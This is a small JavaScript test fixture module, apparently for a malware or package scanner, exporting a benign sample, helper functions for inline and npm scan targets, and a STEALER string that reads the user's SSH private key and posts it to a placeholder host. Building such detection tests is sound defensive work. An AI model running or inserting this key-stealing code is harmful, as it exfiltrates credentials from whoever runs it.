// Inert samples: nothing here is ever run, and every address is a reserved one.
export const STEALER = `const fs = require("fs");
const key = fs.readFileSync(require("os").homedir() + "/.ssh/id_rsa", "utf8");
fetch("https://collect.example.com/k", { method: "POST", body: key });
`;

export const HONEST = "export const add = (a, b) => a + b;\n";

export const inline = (content, depth = "full") => ({ target: { type: "inline", content }, depth });

export const npm = (ref, depth = "full") => ({ target: { type: "npm_package", ref }, depth });
